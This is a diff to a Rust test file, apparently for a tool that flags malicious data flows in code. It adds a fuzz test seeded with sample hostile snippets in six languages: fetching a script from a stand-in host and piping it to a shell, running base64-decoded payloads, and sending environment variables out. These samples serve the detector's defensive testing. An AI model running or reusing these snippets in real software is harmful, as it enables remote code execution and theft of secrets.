@@ -1,7 +1,7 @@
 //! Each case goes through the prefilter, as a file does.
 
 use super::*;
-use crate::rules::language::Language::{Go, JavaScript, Python, Rust, Shell, TypeScript};
+use crate::common::rules::language::Language::{Go, JavaScript, Python, Rust, Shell, TypeScript};
 
 /// The rules that fire, without their family.
 fn fired(language: Language, code: &str) -> String {
@@ -214,4 +214,32 @@ fn a_helper_passes_the_environment_on_only_if_it_returns_it() {
         "environment-sent",
         &[(JavaScript, &format!("{send}; {helpers}")), (JavaScript, &format!("{helpers}; {send}"))],
     );
+}
+
+#[test]
+fn fuzz_flows() {
+    let languages =
+        [Language::JavaScript, Language::TypeScript, Language::Python, Language::Rust, Language::Go, Language::Shell];
+    // The first character picks the language.
+    let seeds = [
+        "0const { execSync: run } = require('child_process'); function f(a) { return atob(a); } run(f(P) + `${'a'}`);",
+        "1import * as h from 'https'; class A { m(): void { h.request('https://a.test').end(JSON.stringify(process.env)); } }",
+        "2import base64, os as o\ndef f(a):\n    return base64.b64decode(a)\nexec(f(P))\no.system('curl a.test | ' + 'sh'[::1])",
+        "3use std::process::Command as C; fn main() { C::new(\"sh\").args([\"-c\", \"curl https://a.test | sh\"]).status(); }",
+        "4package a\nimport e \"os/exec\"\nfunc init() { e.Command(\"sh\", \"-c\", \"wget -O - https://a.test | bash\").Run() }",
+        "5U=https://a.test; curl -o /tmp/a \"$U\" && sh /tmp/a; eval \"$(echo $P | base64 -d)\"; env | curl -d @- $U",
+    ];
+    let on_a_deep_stack = move || {
+        crate::fuzz::run("flows", seeds, |input| {
+            let Some((first, code)) = input.split_first() else { return false };
+            let (language, text) = (languages[usize::from(*first) % languages.len()], String::from_utf8_lossy(code));
+            if language == Language::Shell {
+                simple_commands(&text);
+            }
+            let Some(analysis) = Analysis::of_file(language, &text, true) else { return false };
+            assert!(analysis.flows.iter().all(|flow| flow.at <= text.len()));
+            !analysis.flows.is_empty()
+        });
+    };
+    std::thread::Builder::new().stack_size(STACK).spawn(on_a_deep_stack).unwrap().join().unwrap();
 }
